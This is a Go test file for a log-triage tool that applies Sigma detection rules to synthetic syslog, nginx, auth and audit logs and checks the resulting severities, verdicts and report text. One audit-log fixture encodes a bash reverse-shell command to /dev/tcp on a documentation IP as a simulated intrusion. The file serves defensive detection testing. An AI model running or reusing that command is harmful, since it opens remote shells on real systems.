package triage

import (
	"fmt"
	"os"
	"path/filepath"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"golang.org/x/tools/txtar"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

// sigmaCase is the usual host with more files, in the form of testdata/rules, and one rule.
func sigmaCase(t *testing.T, rule, files string) Case {
	return writeCase(t, readHost(t, txtar.Parse([]byte("-- both sigma.yml --\ntitle: Mine\nid: r-1\nauthor: Ana <b>\n"+rule+files))))
}

func TestASigmaRulesLevelSetsItsWeight(t *testing.T) {
	const (
		onSyslog = "logsource: {product: linux}\ndetection: {s: [needle], condition: s}\n"
		onWeb    = "logsource: {category: webserver}\ndetection: {s: [needle], condition: s}\n"
		logged   = "-- both /var/log/syslog at=11:00 --\n{t} h app[70]: a needle\n"
		request  = "-- both /var/log/nginx/access.log at=11:00 --\n203.0.113.9 - - [{clf}] \"GET /needle HTTP/1.1\" "
		served   = request + "200 5\n"
		refused  = request + "404 5\n"
	)
	for _, c := range []struct {
		name, rule, files string
		severity          finding.Severity
		verdict           finding.Verdict
	}{
		{"informational", "level: informational\n" + onSyslog, logged, finding.Info, finding.NoEvidence},
		{"low", "level: low\n" + onSyslog, logged, finding.Info, finding.NoEvidence},
		{"no level", onSyslog, logged, finding.Low, finding.NoEvidence},
		{"high", "level: high\n" + onSyslog, logged, finding.Medium, finding.Suspicious},
		{"critical", "level: critical\nfalsepositives: [Unlikely]\n" + onSyslog, logged, finding.High, finding.Compromised},
		{"critical with innocent causes", "level: critical\nfalsepositives: [Backups]\n" + onSyslog, logged, finding.Medium, finding.Suspicious},
		{"high, served", "level: high\n" + onWeb, served, finding.Low, finding.NoEvidence},
		{"critical, served", "level: critical\n" + onWeb, served, finding.High, finding.Compromised},
		{"critical, refused", "level: critical\n" + onWeb, refused, finding.Info, finding.NoEvidence},
		{
			"a file on disk", "level: high\nlogsource: {product: linux, category: file_event}\ndetection: {s: {TargetFilename|endswith: .k}, condition: s}\n",
			"-- both /opt/a.k at=11:00 --\nx\n-- both /usr/share/b.k package --\nx\n", finding.Medium, finding.Suspicious,
		},
	} {
		t.Run(c.name, func(t *testing.T) {
			analysis := analyze(t, sigmaCase(t, c.rule, c.files))
			found := sigmaFindings(analysis.Result)
			require.Len(t, found, 1)
			assert.Equal(t, c.severity, found[0].Severity)
			assert.Equal(t, c.verdict, analysis.Verdict)
		})
	}
}

func TestAnAdministratorsSigmaMatchesDoNotHideAnIntruders(t *testing.T) {
	const rule = `tags: [attack.discovery, attack.t1033]
logsource: {product: linux, category: process_creation}
detection: {s: {Image|endswith: /who}, condition: s}
---
title: Broken
logsource: {product: okta}
detection: {s: [x], condition: s}
`
	const files = `-- both /var/log/auth.log at=02:00 repeat=50 --
{t} h sudo: ana : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/who
-- both /var/log/auth.log at=02:10 repeat=40 --
{t} h sshd[69]: Failed password for ana from 203.0.113.9 port 1 ssh2
-- both /var/log/auth.log at=02:11 --
{t} h sshd[70]: Accepted password for ana from 203.0.113.9 port 1 ssh2
-- both /var/log/auth.log at=02:12 --
{t} h sudo: ana : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/who
`
	c := sigmaCase(t, rule, files)
	analysis := analyze(t, c)
	found := sigmaFindings(analysis.Result)
	require.Len(t, found, 2)
	assert.Equal(t, "Sigma: Mine (50 records)", found[1].Title)
	assert.Equal(t, finding.Low, found[1].Severity)
	assert.True(t, isInChain(analysis.Result, found[0]))
	assert.Equal(t, "T1033", found[0].Technique)
	assert.Contains(t, found[0].Citations[0].Quote, "02:12:00Z h sudo")
	assert.Equal(t, &finding.SigmaCredit{ID: "r-1", Title: "Mine", Author: "Ana <b>", Level: "medium"}, found[0].Sigma)

	page, err := os.ReadFile(filepath.Join(c.Workspace, "report.html"))
	require.NoError(t, err)
	assert.Contains(t, string(page), "the log source okta is not read")
	assert.Contains(t, string(page), "by Ana &lt;b&gt;")
}

func TestAServicesOwnSigmaMatchesDoNotHideAnIntruders(t *testing.T) {
	const rule = "logsource: {product: linux, category: process_creation}\ndetection: {s: {Image|endswith: /uptime}, condition: s}\n"
	started := func(header, serial, program, arguments string) string {
		stamp := "msg=audit({unix}.000:" + serial + "{n}): "
		return "-- both /var/log/audit/audit.log " + header + " --\n" +
			"type=SYSCALL " + stamp + "arch=c000003e syscall=59 success=yes ppid=500 pid=" + serial + "{n} auid=4294967295 uid=33 euid=33 ses=4294967295 exe=\"" + program + "\"\n" +
			"type=EXECVE " + stamp + arguments + "\n"
	}
	files := started("at=01:00 repeat=5 every=1h", "10", "/usr/bin/uptime", `argc=1 a0="uptime"`) +
		started("at=20:00", "20", "/usr/bin/bash", fmt.Sprintf(`argc=3 a0="bash" a1="-c" a2=%X`, "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1")) +
		started("at=20:01", "30", "/usr/bin/uptime", `argc=1 a0="uptime"`)
	analysis := analyze(t, sigmaCase(t, rule, files))
	found := sigmaFindings(analysis.Result)
	require.Len(t, found, 2)
	assert.Equal(t, "20:01", found[0].Time.Format("15:04"))
	assert.True(t, isInChain(analysis.Result, found[0]))
	assert.False(t, isInChain(analysis.Result, found[1]))
}

func TestACaseFileNamesSigmaRulesBesideIt(t *testing.T) {
	folder := t.TempDir()
	name := filepath.Join(folder, "case.yml")
	require.NoError(t, os.WriteFile(name, []byte("case_id: a\nevidence_scope: .\nworkspace: out\nsigma: missing\n"), 0o600))
	var c Case
	require.NoError(t, c.Load(name))
	_, err := Analyze(t.Context(), c)
	require.ErrorAs(t, err, &InputError{})
	assert.ErrorContains(t, err, filepath.Join(folder, "missing"))
}
